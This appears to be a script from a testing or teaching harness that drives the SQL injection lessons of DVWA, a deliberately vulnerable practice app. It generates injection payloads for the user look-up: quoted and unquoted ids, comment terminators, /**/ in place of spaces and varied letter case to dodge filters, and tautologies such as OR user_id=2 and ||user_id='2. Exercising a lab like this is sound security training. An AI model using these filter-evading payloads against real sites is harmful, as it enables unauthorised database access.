// The user look-up of both SQL injection lessons.
import "lib/dvwa" as dvwa;
import "std/vary" as vary;

// On high, the id is typed into a pop-up, and the page then reads it back from the session or a cookie.
fn ask(browser, page, id) {
    if "popup" in params {
        let stored = dvwa::submit(browser, page + params.popup, #{ id: id });
        return if stored.status >= 400 { stored } else { browser.get(page) };
    }
    dvwa::submit(browser, page, #{ id: id })
}

// An id that nobody has.
fn nobody() {
    `${random_int(1000, 99999)}`
}

// Ways to put `sql` after an id: in quotes or not, with each kind of comment, and without spaces.
fn injections(sql) {
    let tight = sql;
    tight.replace(" ", "/**/");
    let found = [];
    for quote in if params.level == "medium" { ["", "'"] } else { ["'", ""] } {
        let id = nobody() + quote;
        found += [id + vary::sql(` ${sql} -- -`), `${id}/**/${vary::letter_case(tight)}#`];
    }
    found
}

// Ways to make the query find a row, the last without a comment or the word OR.
fn tautologies() {
    injections(`OR user_id=2 AND ${vary::sql_true()}`) + [`${nobody()}'||user_id='2`, `${nobody()}||user_id=2`]
}
